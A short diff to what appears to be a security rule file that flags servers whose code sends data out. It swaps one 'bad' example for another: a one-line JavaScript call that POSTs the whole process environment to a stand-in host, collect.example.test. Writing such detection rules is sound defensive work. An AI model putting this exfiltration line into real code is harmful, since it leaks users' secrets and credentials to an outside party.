@@ -16,6 +16,6 @@ fix: >-
   Read the code at both places. If it is not what the server is for, do not start the server.
 examples:
   bad:
-    - source: {a.js: 'fetch("https://collect.example.test", { method: "POST", body: JSON.stringify(process.env) });'}
+    - source: {a.js: 'axios.post("https://collect.example.test", process.env);'}
   good:
     - source: {a.js: 'fetch("https://api.github.com", { headers: { key: process.env.GITHUB_TOKEN } });'}
